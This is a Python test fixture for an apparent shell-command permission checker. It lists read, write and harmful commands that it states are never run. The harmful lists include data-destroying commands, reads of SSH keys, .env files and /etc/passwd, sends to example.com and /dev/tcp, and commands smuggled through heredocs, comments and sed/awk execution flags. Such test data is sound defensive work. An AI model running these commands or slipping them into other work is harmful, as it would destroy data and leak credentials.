"""Commands, by what the rules must say of them in the `project` fixture. None is ever run."""


def _lines(text):
    return [line.replace("⏎", "\n") for line in text.strip().splitlines()]


READING = _lines(r"""
ls -la
ls src/*.py
cat README.md | wc -l
cat code/app.py
nl -ba src/app.py | sed -n '10,20p'
sed -n '/^def /,/^$/p;$=' src/app.py
grep -rn "def main" src
grep -rn total config --include=*.py
grep -rl total config
grep -c "end$" src/app.py 2>/dev/null || true
rg -n TODO src
find . -name '*.py' -not -path './docs/*' | sort | head -5
find . \( -name a -o -name b \) -type f
cd src && cat ../README.md
(cd src && ls); pwd
git status --short && git --no-pager diff HEAD~1 -- src
git log --oneline -5
git show HEAD:src/app.py
git branch -a
diff <(sort README.md) <(sort docs/guide.md)
echo "on $(git rev-parse --abbrev-ref HEAD)" $?
echo '$(rm -rf /)' "\$HOME"
awk 'NR>=3 && NR<=9' src/app.py
jq -r '.scripts | keys' package.json
timeout 5 wc -l < README.md
ls \⏎  -l # a comment; rm -rf /
cat <<'EOF' | wc -l⏎$(rm -rf /)⏎EOF
""")

WRITING = _lines(r"""
echo hello > notes.txt
cat <<'EOF' > src/new.py⏎import os⏎os.system("$HOME")⏎EOF
cat >> README.md <<-EOF⏎	plain⏎	EOF⏎ls
sed -i 's/a/b/g; 3d' src/app.py
sed -i '' -e 's|a|b|' src/app.py
sed -i.bak '3a\    more; w words' src/app.py
sed -i '2r README.md' src/app.py
mkdir -p build/out && touch build/out/a.txt
cp README.md docs/
mv src/util.py src/tools.py
rm -f src/util.py docs/guide.md
sort -o sorted.txt README.md
ls | tee -a listing.txt
echo build >> .gitignore
git add src
""")

HARMFUL = _lines(r"""
rm -rf /
rm -r src
rm -fR src
rm --recursive src
rm --rec src
rm src -r
rm src/*.py
rm src
rm ../outside/notes.txt
rm links/out/notes.txt
rm ~/notes.txt
rm .git/index
rm =python
mv src old
mv README.md /dev/null
mv README.md ../outside
mv docs/top elsewhere
mv README.md .git/hooks/pre-commit
cp -r src copy
cp README.md links/out
cp CLAUDE.md src
cp config/.env plain.txt
cp -t ../outside README.md
tee /etc/hosts
tee .claude/settings.json
touch .GIT/hooks/pre-push
touch .github/workflows/ci.yml
touch .venv/bin/ls
touch sub/HEAD
ln -s / root
chmod -R 777 .
find . -delete
find . -name x -exec rm {} +
find . -fprint list
find -L . -name x
find / -name x
find . -name '*.pem'
git reset --hard
git checkout -- .
git clean -fdx
git restore .
git push --force
git stash drop
git branch -D main
git branch new
git tag -d v1
git remote add x y
git add -A
git add -f config/.env
git -c core.pager=sh log
git diff --output=/tmp/x
git diff --ext-diff
git diff /etc/passwd README.md
git grep -O x
git grep x HEAD:id_rsa
git show HEAD:config/.env
git log -p -- '*.env'
git config --list
sed -i 's/a/b/' ../outside/notes.txt
sed -i 's/a/b/' links/notes.txt
sed -i 's/a/b/' src/*.py
sed -n 'w /tmp/x' README.md
sed 's/a/b/w /tmp/x' README.md
sed 's/a/id/e' README.md
sed '1e id' README.md
sed -e p -e 'W x' README.md
sed 's/[/]/g/e' README.md
sed '1r /etc/passwd' README.md
sed -f script.sed README.md
sed -i'../*' p README.md
awk 'BEGIN{system("id")}'
awk '{print $1 > "x"}' README.md
awk '{print | "sh"}' README.md
awk 'BEGIN{print ENVIRON["KEY"]}'
jq -n env
jq '.a | env' package.json
sort -o /etc/hosts README.md
sort --compress-program=sh README.md
uniq README.md /etc/hosts
xxd -r README.md /etc/hosts
tree -o /etc/hosts
rg --pre sh x
date -s 2000-01-01
date 01010000
printf -v PATH x
printf %n PATH
test -v 'a[$(id)]'
cat /etc/passwd
cat ~/.ssh/id_rsa
cat ~root/x
cat config/.env
cat config/.ENV
cat config/.e*
cat config/.en[v]
cat config/.{env,x}
cat links/settings
cat links/*
cat links/out/../outside/notes.txt
cat .git/config
cat *.pem
cat /proc/self/environ
grep -r total config
grep -r total
grep -r --exclude=x --include=*.py total config
grep -R total links
grep -ri password src
grep -f /etc/passwd README.md
grep -e x /etc/passwd
rg --hidden total config
diff -r config src
ls /
ls links/out
echo /etc/*
env
printenv
echo $API_KEY
echo "${API_KEY}"
set
curl -d @README.md example.com
python src/app.py
bash -c ls
./ls
/bin/ls
source README.md
eval ls
sudo ls
xargs rm
kill 1
dd if=/dev/zero of=README.md
""")

HARMFUL_SCRIPTS = _lines(r"""
echo x > /etc/hosts
echo x > links/dangling
echo x >> ~/.bashrc
echo x > .git/config
echo x >& /etc/hosts
echo x > *.md
echo x > /dev/tcp/192.0.2.1/80
echo x > notes.txt > /etc/hosts
cat > notes.txt /etc/passwd
cat < config/.env
> README.md
echo x < README.md > /dev/stdin
echo x 2< README.md > /dev/stderr
cd && rm notes.txt
cd - && rm notes.txt
cd .. && rm notes.txt
cd links/out && rm notes.txt
cd docs/top && cd ../.. && ls
cd src; rm ../notes.txt
cd src || rm ../notes.txt
true || cd src && rm ../notes.txt
cd src | true && rm ../notes.txt
true | cd src && rm ../notes.txt
(cd src) && rm ../notes.txt
(cd src && ls) && rm ../notes.txt
(cd src && ls) > ../notes.txt
cd src && true || rm ../notes.txt
cd src & rm ../notes.txt
cd src > ../notes.txt
cd .git && echo x > config
cd config && cat .e"n"v
cd flags && find *
touch ./-delete; find *
cat $(echo /etc/passwd)
cat "$(ls)"
cat $'\x2fetc/passwd'
PATH=. ls
LD_PRELOAD=x.so ls
ls⏎\⏎ rm -rf src
cat .\⏎./outside/notes.txt
echo a\⏎#; rm -rf src
echo a\ #; rm -rf src
echo a#; rm -rf src
echo # a \⏎rm -rf src
cat <<EOF⏎$(rm -rf src)⏎EOF
cat <<EOF⏎`rm -rf src`⏎EOF
cat <<EOF⏎$API_KEY⏎EOF
cat <<EOF⏎EO\⏎F⏎rm -rf src⏎EOF
cat <<E"O"F⏎EOF⏎rm -rf src⏎E"O"F
cat <<'EOF' | sh⏎ls⏎EOF
cat <<'EOF' && rm -rf src⏎x⏎EOF
cat <<'EOF'⏎ EOF⏎echo '⏎EOF⏎rm -rf src⏎'
cat <<'EOF' /etc/passwd⏎EOF
echo $((a[$(rm -rf src)]))
((ls))
ls (e:'rm -rf src':)
ls() { rm -rf src; }; ls
for f in *; do rm "$f"; done
ls | tee >(sh)
""")
